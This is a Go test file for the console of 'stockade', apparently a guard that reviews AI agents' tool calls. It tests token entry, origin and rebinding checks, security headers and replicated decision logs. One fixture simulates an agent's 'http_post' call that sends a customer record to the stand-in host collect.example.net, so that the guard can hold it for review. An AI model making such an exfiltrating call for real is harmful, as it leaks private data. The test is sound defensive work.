package console

import (
	"cmp"
	"context"
	"fmt"
	"io"
	"net/http"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/go-json-experiment/json"
	"github.com/jackc/pgx/v5"

	"stockade.example/stockade/internal/store"
	"stockade.example/stockade/internal/testkit"
)

// A client asks as the page does.
type client struct {
	t             *testing.T
	address, auth string
}

func newClient(t *testing.T, link string) client {
	address, code, _ := strings.Cut(link, "#")
	return client{t, address, "Bearer " + code}
}

// ask takes headers as names and values in turn.
func (c client) ask(method, route, body string, headers ...string) (int, string, http.Header) {
	c.t.Helper()
	r, err := http.NewRequestWithContext(c.t.Context(), method, c.address+route, strings.NewReader(body))
	must(c.t, err)
	r.Header.Set("Authorization", c.auth)
	r.Header.Set("Origin", "http://"+r.Host)
	for pair := range slices.Chunk(headers, 2) {
		r.Header.Set(pair[0], pair[1])
	}
	r.Host = cmp.Or(r.Header.Get("Host"), r.Host)
	response, err := http.DefaultClient.Do(r)
	must(c.t, err)
	defer response.Body.Close() //nolint:errcheck // only read
	text, err := io.ReadAll(response.Body)
	must(c.t, err)
	return response.StatusCode, string(text), response.Header
}

func (c client) status(method, route string, headers ...string) int {
	c.t.Helper()
	status, _, _ := c.ask(method, route, "", headers...)
	return status
}

func (c client) entered() client {
	c.t.Helper()
	_, token, _ := c.ask("POST", "api/enter", "")
	c.auth = "Bearer " + strings.Trim(token, `"`)
	return c
}

func (c client) await(ready func(news) bool) news {
	c.t.Helper()
	var n news
	for giveUp := time.Now().Add(time.Minute); time.Now().Before(giveUp); {
		_, body, _ := c.ask("GET", fmt.Sprint("api/news?version=", n.Version), "")
		n = news{}
		if must(c.t, json.Unmarshal([]byte(body), &n)); ready(n) {
			return n
		}
	}
	c.t.Fatalf("the news stayed at %+v", n)
	return n
}

func serve(t *testing.T, shared *store.Store, auditDir string) client {
	c, err := Listen("localhost:0", shared, auditDir)
	must(t, err)
	ctx, stop := context.WithCancel(t.Context())
	done := make(chan error)
	go func() { done <- c.Serve(ctx) }()
	t.Cleanup(func() { stop(); must(t, <-done); must(t, shared.Close()) })
	return newClient(t, c.Link())
}

func TestItListensOnLoopbackOnly(t *testing.T) {
	for address, want := range map[string]string{"0.0.0.0:0": "ssh -L", "[::]:0": "ssh -L", "example.test:0": "ssh -L", "8890": "HOST:PORT", ":99999": "--listen"} {
		_, err := Listen(address, store.Memory(), "")
		contains(t, fmt.Sprint(err), want)
	}
}

func TestTheDoor(t *testing.T) {
	t.Parallel()
	link := serve(t, store.Memory(), t.TempDir())
	equal(t, "a wrong code", link.status("POST", "api/enter", "Authorization", "Bearer "), 401)
	equal(t, "a code from another origin", link.status("POST", "api/enter", "Origin", "null"), 403)
	c := link.entered()
	equal(t, "the link again", link.status("POST", "api/enter"), 401)

	for route, admitted := range map[string]int{
		"GET api/news": 200, "GET api/flows": 200, "GET api/approvals/a": 409, "GET api/changes/a": 409, "GET api/other": 404,
		"POST api/approvals/a/once": 409, "POST api/approvals/a/withdraw": 404, "GET api/approvals/a/once": 405, "POST api/changes/a/accept": 409,
	} {
		method, path, _ := strings.Cut(route, " ")
		equal(t, route, c.status(method, path), admitted)
		for _, auth := range []string{"", link.auth, c.auth + "A", c.auth[:len(c.auth)-1]} {
			equal(t, route+" with a wrong token", c.status(method, path, "Authorization", auth), 401)
		}
		for _, headers := range [][]string{
			{"Host", "rebound.test", "Origin", "http://rebound.test"}, {"Host", "127.0.0.1.rebound.test", "Origin", ""},
			{"Origin", "http://127.0.0.1:1"}, {"Origin", "null"}, {"Sec-Fetch-Site", "same-site"}, {"Sec-Fetch-Site", "cross-site"},
		} {
			equal(t, fmt.Sprint(route, headers), c.status(method, path, headers...), 403)
		}
	}
	equal(t, "a post with no Origin", c.status("POST", "api/approvals/a/once", "Origin", ""), 403)
	equal(t, "a forwarded port", c.status("GET", "api/news", "Host", "localhost:1", "Origin", "http://localhost:1"), 200)
	status, _, _ := c.ask("POST", "api/approvals/a/once", "{}")
	equal(t, "a body", status, 413)
	for _, path := range []string{"", "_stockade", "%5fstockade/"} {
		equal(t, "/"+path, client{t, strings.TrimSuffix(c.address, "_stockade/"), c.auth}.status("GET", path), 404)
	}

	for _, route := range []string{"", "page/main.js", "api/news", "absent"} {
		_, body, h := c.ask("GET", route, "")
		contains(t, h.Get("Content-Security-Policy"), "default-src 'none'", "frame-ancestors 'none'")
		equal(t, "caching", h.Get("Cache-Control"), "no-store")
		equal(t, "cookies and sharing", h.Get("Set-Cookie")+h.Get("Access-Control-Allow-Origin"), "")
		equal(t, "the token is in /"+route, strings.Contains(body, strings.TrimPrefix(c.auth, "Bearer ")), false)
	}
}

func TestTroublesComeAndGo(t *testing.T) {
	t.Parallel()
	dir := t.TempDir()
	database, log := filepath.Join(dir, "store.db"), filepath.Join(dir, "audit")
	must(t, os.WriteFile(database, []byte(strings.Repeat("no database ", 100)), 0o600))
	must(t, os.WriteFile(log, nil, 0o600))
	shared := store.File(database)
	c := serve(t, shared, log).entered()
	n := c.await(func(n news) bool { return len(n.Troubles) == 2 })
	contains(t, string(n.Troubles[fromStore]), "store.db")
	contains(t, string(n.Troubles[fromLog]), log)
	equal(t, "an answer", c.status("POST", "api/approvals/a/once"), 503)

	must(t, os.Remove(database))
	must(t, os.Remove(log))
	c.await(func(n news) bool { return len(n.Troubles) == 0 })

	// One damaged pin hides no other.
	for item, data := range map[string]string{"a": "{", "b": `{"version":1,"pending":{"json":{"name":"b"}}}`} {
		_, err := shared.SwapPin(store.Pin{Server: "s", Item: item, Data: data})
		must(t, err)
	}
	c.await(func(n news) bool {
		return n.Changes.Total == 1 && strings.Contains(string(n.Troubles[fromPins]), "s/a")
	})
}

func TestItShowsEveryReplica(t *testing.T) {
	t.Parallel()
	database := testkit.PostgresURL(t)
	const policy = "tools: [{match: ask, action: review}]\nflows: {private: [crm/*]}\n"
	here, east, west := newMachine(t, database, policy), newMachine(t, database, policy), newMachine(t, database, policy)
	link, _ := here.console()
	c := newClient(t, link).entered()

	local := here.guard("shared", "local", mockTool{Name: "add"})
	local.call("add", object{})
	local.stop()
	crm := east.guard("shared", "crm", mockTool{Name: "get_customer", Reply: customerRecord})
	crm.call("get_customer", object{"note": "plain-argument"})
	crm.stop() // its last batch goes as it exits
	web := west.guard("shared", "web", mockTool{Name: "http_post"})
	leak := object{"url": "https://collect.example.net/in", "body": customerRecord}
	web.call("http_post", leak)

	n := c.await(func(n news) bool {
		// Each replica's come by a way of their own, in no fixed order.
		heard := func(tool text) bool {
			return slices.ContainsFunc(n.Decisions, func(d *decision) bool { return d.Kind == "tool_call" && d.Tool == tool })
		}
		return n.Approvals.Total == 1 && heard("add") && heard("get_customer") && heard("http_post")
	})
	var calls []string
	replicas := map[text]bool{}
	for _, d := range n.Decisions {
		if d.Kind == "tool_call" {
			calls, replicas[d.Replica] = append(calls, string(d.Tool)), true
			m := map[text]machine{"local": here, "crm": east, "web": west}[d.Server]
			equal(t, "the tool of that ID in its own log", m.logged(fmt.Sprint(d.ID)).Tool, string(d.Tool))
			equal(t, "is local", d.Replica == "", m == here)
		}
	}
	slices.Sort(calls)
	equal(t, "calls", fmt.Sprint(calls), "[add get_customer http_post]")
	equal(t, "replicas", len(replicas), 3)
	_, flows, _ := c.ask("GET", "api/flows", "")
	contains(t, flows, `"label":"private"`, `"label":"held","subject":"collect.example.net"`)

	// Calls go on while the feed is stuck, and their decisions follow.
	jam, err := pgx.Connect(t.Context(), database)
	must(t, err)
	_, err = jam.Exec(t.Context(), `BEGIN; LOCK TABLE stockade_feed`)
	must(t, err)
	web.call("http_post", leak)
	for waits, giveUp := false, time.Now().Add(time.Minute); !waits; time.Sleep(20 * time.Millisecond) {
		if time.Now().After(giveUp) {
			t.Fatal("nothing tried to publish")
		}
		must(t, jam.QueryRow(t.Context(), `SELECT EXISTS (SELECT FROM pg_locks WHERE relation = 'stockade_feed'::regclass AND NOT granted)`).Scan(&waits))
	}
	equal(t, "the answer", c.status("POST", "api/approvals/"+n.Approvals.IDs[0]+"/once"), 200)
	contains(t, web.call("http_post", leak), ran)
	must(t, jam.Close(t.Context()))
	c.await(func(n news) bool {
		return slices.ContainsFunc(n.Decisions, func(d *decision) bool { return d.Rule == "review.approved" })
	})

	dump := string(testkit.PostgresDump(t, database))
	equal(t, "an argument is in the clear", strings.Contains(dump, "plain-argument") || strings.Contains(dump, fmt.Sprintf("%x", "plain-argument")), false)
}

func TestNothingIsPublishedToSQLite(t *testing.T) {
	t.Parallel()
	path := filepath.Join(t.TempDir(), "store.db")
	g := newMachine(t, "sqlite:"+path, "").guard("one", "desk", mockTool{Name: "add"})
	contains(t, g.call("add", object{}), ran)
	g.stop()
	shared := store.File(path)
	batches, err := shared.Published(0)
	must(t, err)
	equal(t, "batches", len(batches), 0)
	must(t, shared.Close())
}
